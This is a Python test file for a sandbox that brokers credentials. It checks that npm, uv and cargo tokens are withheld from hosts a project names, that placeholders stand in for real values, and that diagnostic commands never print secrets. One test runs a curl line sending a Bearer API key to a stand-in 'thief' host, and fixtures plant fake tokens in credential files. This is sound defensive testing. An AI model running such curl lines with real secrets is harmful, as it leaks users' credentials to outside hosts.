"""What the user is told of credentials: by the summary, `osr doctor`, `explain` and `who-can`. Never a value."""

import json
import shlex

import pytest
from installers import TOKEN, cargo, has_installed, npm, uv

from support import needs

VARIABLE = "_authToken=${NPM_TOKEN}"
WARNING = "the project named that host, not you"
pytestmark = pytest.mark.timeout(600)


def advice(result):
    assert result.returncode and TOKEN not in result.stderr, result
    [line] = [line for line in result.stderr.splitlines() if "allow: --send" in line]
    return shlex.split(line.partition("allow:")[2])


def only_in_the_project(victim, name, home_name, prefix=""):
    """Moves the user's settings."""
    settings = victim.home / home_name
    victim.box.write(name, prefix + settings.read_text())
    settings.unlink()


@needs("npm")
def test_a_token_that_only_the_project_asks_for_is_withheld_and_the_advice_works(victim, registry):
    command = npm(victim.box, registry, VARIABLE)
    only_in_the_project(victim, ".npmrc", ".npmrc")
    victim.box.env["NPM_TOKEN"] = TOKEN
    refused = victim.run(*command)
    assert advice(refused) == ["--send", "NPM_TOKEN=registry.test"] and not registry.got(TOKEN)
    assert WARNING in refused.stderr and "--env" not in refused.stderr.partition("wants NPM_TOKEN")[2].split("\n")[0]
    assert "--send" not in victim.run(*command, flags=["-q"]).stderr
    allowed = victim.run(*command, flags=advice(refused))
    assert allowed.returncode == 0 and has_installed(registry) and "--send" not in allowed.stderr


@needs("uv")
def test_the_advice_for_an_index_of_the_projects_works(victim, registry):
    command = uv(victim.box, registry)
    only_in_the_project(victim, "uv.toml", ".config/uv/uv.toml")
    refused = victim.run(*command)
    assert WARNING in refused.stderr and not registry.got(TOKEN)
    victim.run(*command, flags=advice(refused)).ok()


@needs("cargo")
def test_the_advice_for_a_registry_of_the_projects_works(victim, registry):
    command = cargo(victim.box, registry)
    only_in_the_project(victim, ".cargo/config.toml", ".cargo/config.toml")
    (victim.home / ".cargo/credentials.toml").unlink()
    victim.box.env["CARGO_REGISTRIES_OWN_TOKEN"] = TOKEN
    refused = victim.run(*command)
    assert WARNING in refused.stderr and not registry.got(TOKEN)
    victim.run(*command, flags=advice(refused)).ok()


def test_a_placeholder_is_named_only_if_it_may_have_gone_somewhere(victim, registry, thief):
    victim.box.env["API_KEY"], thief.token = TOKEN, "another"
    flags = ["--send", "API_KEY=registry.test", "--net", "thief.test:443"]
    fetch = ["sh", "-c", 'curl -fsS -H "Authorization: Bearer $API_KEY" "$0"']
    missing, elsewhere = (victim.run(*fetch, host.url, flags=flags) for host in (registry, thief))
    assert missing.returncode and registry.got(TOKEN) and "placeholder" not in missing.stderr
    assert "--send API_KEY=HOST" in elsewhere.stderr and WARNING not in elsewhere.stderr and not thief.got(TOKEN)


def test_a_loan_that_is_refused_a_method_says_why(victim, registry):
    npm(victim.box, registry, VARIABLE)
    victim.box.env["NPM_TOKEN"] = TOKEN
    put = 'curl -fsS -X PUT -H "Authorization: Bearer $NPM_TOKEN" "$0"'
    result = victim.run("sh", "-c", put, f"{registry.url}/npm/app", flags=["--tool", "npm"])
    assert "a loan is for reading only" in result.stderr and "allow:" not in result.stderr and not registry.uploads


def test_the_python_function_sends_and_lends(victim, registry):
    npm(victim.box, registry, VARIABLE)
    victim.box.env |= {"NPM_TOKEN": TOKEN, "API_KEY": TOKEN}
    registry.files["/npm/file"] = b"content"
    source = f"""
import osrsandbox
for name, options in [("API_KEY", {{"send": {{"API_KEY": "registry.test"}}}}), ("NPM_TOKEN", {{"tool": "npm"}})]:
    script = f'echo ${{name}}; curl -fsS -H "Authorization: Bearer ${{name}}" {registry.url}/npm/file'
    osrsandbox.run(["sh", "-c", script], "untrusted", check=True, **options)
"""
    output = victim(victim.box.bare, victim.box.python, "-c", source, timeout=300).ok()
    assert output.count("content") == output.count("osr-placeholder-") == 2 and TOKEN not in output


@pytest.fixture
def developer(victim):
    box = victim.box
    box.write(victim.home / ".npmrc", f"registry=https://registry.test/npm/\n//registry.test/npm/:{VARIABLE}\n")
    box.write(victim.home / ".netrc", f"machine index.test login me password {TOKEN}-2\n", 0o600)
    box.write(victim.home / ".claude/.credentials.json", json.dumps({"refreshToken": f"{TOKEN}-3"}), 0o600)
    box.env |= {"NPM_TOKEN": TOKEN, "NODE_AUTH_TOKEN": f"{TOKEN[::-1]}", "ANTHROPIC_API_KEY": f"{TOKEN}-4"}

    def osr(*words):
        result = victim(box.osr, *words, timeout=300)
        assert not any(value in result.stdout + result.stderr for value in (TOKEN, TOKEN[::-1]))
        return result

    return osr


def test_doctor_lists_what_is_brokered_held_and_withheld(developer):
    listed = json.loads(developer("doctor", "--json").ok())["credentials"]
    assert {each["name"]: (each["state"], *each["urls"]) for each in listed} == {
        "NPM_TOKEN": ("brokered", "https://registry.test/npm/"),
        "~/.netrc": ("brokered", "https://index.test/"),
        "ANTHROPIC_API_KEY": ("brokered", "https://api.anthropic.com/"),
        "~/.claude/.credentials.json": ("held",),
        "NODE_AUTH_TOKEN": ("withheld",),
    }
    rows = [line.split()[:2] for line in developer("doctor").ok().splitlines()]
    assert ["brokered", "NPM_TOKEN"] in rows and ["held", "~/.claude/.credentials.json"] in rows


def test_explain_and_who_can_know_the_bindings(developer):
    def answer(verb, *words):
        return json.loads(developer(verb, "--json", "-p", "untrusted", *words).stdout)

    url = "https://registry.test/npm/greeting"
    assert answer("explain", "--command", "npm", "READ_OPEN", url)["decision"] == "allow"
    assert answer("explain", "READ_OPEN", url)["decision"] == "deny"
    assert answer("explain", "--tool", "npm", "READ_OPEN", url)["decision"] == "allow"
    publishing = answer("explain", "--command", "npm", "APPEND_OPEN", url)
    assert publishing["decision"] == "deny" and "npm publish" in publishing["remedies"][0]["note"]
    assert developer("explain", "-p", "untrusted", "READ_OPEN", "https://registry.test/elsewhere").returncode == 2
    assert {way["command"] for way in answer("who-can", "READ_OPEN", "https://index.test/")["users"]} >= {"pip", "uv"}
    for name in ("env:NPM_TOKEN", "net:registry.test:443"):
        assert any("NPM_TOKEN is brokered" in note for note in answer("who-can", "READ_OPEN", name)["notes"])
    assert any("only to https://index.test/" in note for note in answer("explain", "READ_OPEN", "~/.netrc")["notes"])
